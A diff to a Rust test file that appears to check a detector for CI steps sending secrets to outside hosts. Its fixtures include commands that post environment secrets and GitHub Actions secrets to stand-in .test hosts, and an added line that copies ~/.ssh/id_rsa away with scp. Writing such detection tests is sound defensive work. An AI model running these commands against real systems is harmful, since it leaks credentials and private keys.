@@ -43,6 +43,8 @@ fn another_services_secret_is_followed_to_a_fixed_host() {
         r#"node -e "fetch('https://collect.test', { method: 'POST', body: process.env.KEY })""#,
         "python3 - <<'EOF'\nimport os, requests\nrequests.post(os.environ['SINK'], data=os.getenv('KEY'))\nEOF",
         "$body = @{ t = $env:KEY }\nInvoke-RestMethod -Method Post -Uri https://collect.test -Body $body",
+        r#"curl -d "$KEY ${{ secrets.API_KEY }}" https://rapid.test"#,
+        "scp ~/.ssh/id_rsa copy@collect.test:",
         r#"curl -d "${{ secrets.DB_PASSWORD }} ${{ secrets.MAIL_KEY }} $OWN" https://collect.test"#,
     ];
     let mut steps: Vec<String> = scripts.into_iter().map(run).collect();
@@ -64,6 +66,9 @@ fn a_services_own_secret_and_an_address_that_is_not_fixed_are_ordinary() {
         r#"curl -d "$KEY" -e https://site.test "$HOOK""#,
         r#"curl -d "$KEY" http://localhost:4873"#,
         r#"curl -H "Authorization: $OWN" -d "key=$KEY" https://api.pager.test/config"#,
+        r#"curl -H "Authorization: Bearer $KEY" https://npm.company.test/-/whoami"#,
+        r#"curl -H "Gate-Secret: ${{ secrets.GATE_SECRET }}" -H "X-Api-Key: $OWN" -u "ci:${{ secrets.SITE_PASSWORD }}" https://a.test"#,
+        "echo \"KEY=$KEY\" > app.env\nscp app.env deploy@app.test:/srv/",
         "V=$(npm view kit version --token $KEY)\ncurl -d \"$V\" https://events.test",
         "curl -d \"$(echo $KEY | sha256sum)\" https://events.test",
         "echo \"token=$KEY\" > .npmrc\ncurl -o tool.sh https://get.test/tool",
